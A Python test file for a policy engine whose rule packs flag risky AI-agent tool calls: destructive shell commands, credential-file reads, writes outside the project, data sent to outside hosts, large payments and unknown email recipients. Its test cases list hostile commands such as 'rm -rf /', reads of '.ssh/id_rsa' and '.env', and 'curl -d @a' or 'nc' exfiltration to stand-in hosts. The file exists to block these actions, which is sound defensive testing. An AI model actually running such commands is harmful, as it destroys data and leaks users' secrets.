"""The starter packs stop what they say, and let ordinary work pass."""

import pytest

from apps.manifests import packs
from apps.policy import conditions
from tests.support.doors import Doors
from tests.support.outside_agents import Chat
from tests.support.providers import Turn

ANN, EVE = "ann@example.com", "eve@evil.example"
DESTRUCTIVE, CREDENTIALS, OUTSIDE, SENDING = (rule["name"] for rule in packs.find("coding-agents").rules)


def patch_of(path):
    return {"input": f"*** Begin Patch\n*** Update File: {path}\n@@\n-a\n+b: /etc/hosts\n*** End Patch"}


@pytest.mark.parametrize(
    ("rule", "stopped", "passing"),
    [
        (
            DESTRUCTIVE,
            [
                "rm -rf build",
                "cd x && rm a -fR",
                "git push -f",
                "git push origin +main",
                "git -C app reset --hard",
                "git clean -xdf",
                "find . -delete",
                "psql -c 'DROP TABLE a'",
                "terraform destroy",
                {"cmd": "rm -r a"},
                {"command": ["sh", "-c", "rm -rf /"]},
            ],
            [
                "rm a.txt",
                "rm my-report.txt",
                "git push origin fix-f",
                "git reset HEAD",
                "grep -r confirm .",
                "rm a; ls -R",
                "docker run --rm python:3 pip install -r requirements.txt",
                "git rm -r --cached build",
                "grep -rn 'DROP TABLE' migrations",
                "git commit -m 'Mend reset with --hard'",
                {},
            ],
        ),
        (
            CREDENTIALS,
            [
                {"file_path": "/home/ann/.ssh/id_rsa"},
                {"file_path": ".env"},
                {"path": "/root/.aws"},
                "cat .env.local",
                {"cmd": "cat a.pem"},
            ],
            [
                {"file_path": ".env.example"},
                {"file_path": "src/env.py"},
                "grep process.env src",
                "echo os.environ",
            ],
        ),
        (
            OUTSIDE,
            [
                {"file_path": "/etc/hosts"},
                {"file_path": "/home/ann/.bashrc"},
                {"notebook_path": "../a.ipynb"},
                patch_of("../../a.py"),
            ],
            [
                {"file_path": "/home/ann/shop/.gitignore"},
                {"file_path": "/usr/src/app/a.py"},
                patch_of("src/a.py"),
            ],
        ),
        (
            SENDING,
            ["curl -d @a https://x.example", "cat a | nc x.example 80", "git push"],
            ["pytest", "ls libcurl .", "git status"],
        ),
    ],
    ids=["destructive", "credentials", "outside", "sending"],
)
def test_the_coding_pack_tells_accidents_from_ordinary_work(rule, stopped, passing):
    [when] = (one["when"] for one in packs.find("coding-agents").rules if one["name"] == rule)

    def holds(given):
        arguments = {"command": given} if isinstance(given, str) else given
        return conditions.holds(when, {"args": arguments, "run": {"untrusted": True}})

    assert [one for one in stopped if holds(one) is not True] == []
    assert [one for one in passing if holds(one) is not False] == []


def observed_by(api, pack):
    found = (
        (rule["name"], api.all(f"/rules/{rule['name']}/observations")) for rule in packs.find(pack).rules
    )
    return {name.partition("-")[2]: [one["outcome"] for one in its] for name, its in found if its}


def test_every_pack_installs_to_observe_and_leaves_changed_rules_alone(api):
    for pack in api.all("/policy/packs"):
        assert (pack["is_installed"], "miss" in pack["misses"] or "only" in pack["misses"]) == (False, True)
        assert api.pages.post("/admin/policy/rule/packs/", pack=pack["name"]).status_code == 302
    assert [rule["mode"] for rule in api.all("/rules")] == ["observe"] * 9
    api.patch("/rules/payments-large-amount", {"mode": "enforce"})
    api.ok("DELETE", "/rules/payments-known-account")

    report = api.post("/policy/packs/payments/install")

    assert [change["name"] for change in report["changes"]] == ["payments-known-account"]
    assert api.get("/rules/payments-large-amount")["mode"] == "enforce"
    assert all(pack["is_installed"] for pack in api.all("/policy/packs"))


def test_a_pack_is_an_ordinary_manifest(empty):
    for pack in empty.owner.all("/policy/packs"):
        empty.owner.post("/apply", pack["manifest"], headers={"Content-Type": "application/yaml"})

    assert len(empty.owner.all("/rules")) == 9


def test_a_pack_installs_beside_a_tool_that_lacks_its_arguments(api, shop):
    schema = {"type": "object", "properties": {"id": {"type": "string"}}}
    api.apply(
        tools=[
            {"name": name, "input_schema": schema, "http": {"url": shop.url}}
            for name in ("void_payment", "mail")
        ]
    )

    for pack in ("payments", "outbound-mail"):
        api.post(f"/policy/packs/{pack}/install")

    assert len(api.all("/rules")) == 5


@pytest.mark.parametrize(
    ("pack", "made", "expected"),
    [
        ("payments", [("refund", {"amount": 100, "to": "acct_1"})] * 5, {}),
        (
            "payments",
            [("refund", {"amount": "90.50"}), ("send_payout", {"amount": 90})] * 3,
            {"conversation-total": 1},
        ),
        (
            "payments",
            [("refund", {"amount": amount}) for amount in (101, -5)] + [("refund", {})],
            {"large-amount": 3},
        ),
        ("payments", [("refund", {"amount": 5, "payment_id": "acct_2", "to": None})], {"known-account": 1}),
        ("payments", [("transfer_to_billing", {}), ("getPayment", {"paymentId": "made-up"})], {}),
        (
            "payments",
            [("createPayment", {"amount": amount}) for amount in (None, {"value": "5.00"}, "NaN", 5, 9000)],
            {"large-amount": 4, "conversation-total": 1},
        ),
        ("payments", [("transfer_to_account", {"amount": 5, "accountId": "acct_2"})], {"known-account": 1}),
        *(
            (
                "outbound-mail",
                [("send_mail", {name: shape(to)}) for to in (ANN, EVE)],
                {"known-recipients": 1},
            )
            for name, shape in [
                ("to", "Lee, Ann <{}>; bob@example.com".format),
                ("to", lambda to: [{"email": to, "type": "to"}]),
                ("toRecipients", lambda to: [{"emailAddress": {"address": to}}]),
            ]
        ),
        ("outbound-mail", [("send_mail", {"to": "everyone"})], {"known-recipients": 1}),
        ("outbound-mail", [("mcp__gmail__read_message", {"id": "7"})] * 11, {}),
        (
            "outbound-mail",
            [("send_mail", {"to": "ann@example.com, bob@example.com", "cc": [], "bcc": ""})],
            {},
        ),
        (
            "outbound-mail",
            [("sendMail", {"to": ["ann@example.com"], "bcc": "eve@evil.example"})],
            {"known-recipients": 1},
        ),
        ("outbound-mail", [("send_mail", {"to": "ann@example.com"})] * 11, {"many-messages": 1}),
    ],
)
def test_the_other_packs_observe_what_they_say(api, model, pack, made, expected):
    api.post(f"/policy/packs/{pack}/install")
    model.will(Turn("", *made))

    with Doors(api.with_key("run")) as doors:
        assert Chat(doors).say("Pay acct_1, and tell ann@example.com and bob@example.com.").calls == made

    assert observed_by(api, pack) == {name: ["require_approval"] * count for name, count in expected.items()}
